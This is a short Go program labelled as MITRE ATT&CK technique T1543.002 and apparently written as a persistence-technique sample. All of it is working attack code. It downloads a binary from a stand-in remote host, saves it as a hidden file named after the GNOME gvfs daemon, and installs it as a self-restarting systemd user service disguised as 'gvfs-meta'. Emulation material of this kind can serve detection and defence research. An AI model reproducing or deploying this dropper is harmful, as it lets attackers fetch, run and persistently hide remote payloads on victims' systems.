// T1543.002 a download hidden and installed as a user service.
package main

import (
	"io"
	"net/http"
	"os"
	"os/exec"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	r, err := http.Get("http://192.0.2.150/dl/agent")
	if err != nil {
		os.Exit(1)
	}
	b, _ := io.ReadAll(r.Body)
	dir, bin := "/home/user/.config/systemd/user", "/home/user/.config/.gvfsd"
	os.MkdirAll(dir, 0o755)
	os.WriteFile(bin, b, 0o755)
	unit := "[Service]\nExecStart=" + bin + "\nRestart=always\n[Install]\nWantedBy=default.target\n"
	os.WriteFile(dir+"/gvfs-meta.service", []byte(unit), 0o644)
	exec.Command("systemctl", "--user", "enable", "--now", "gvfs-meta").Run()
}
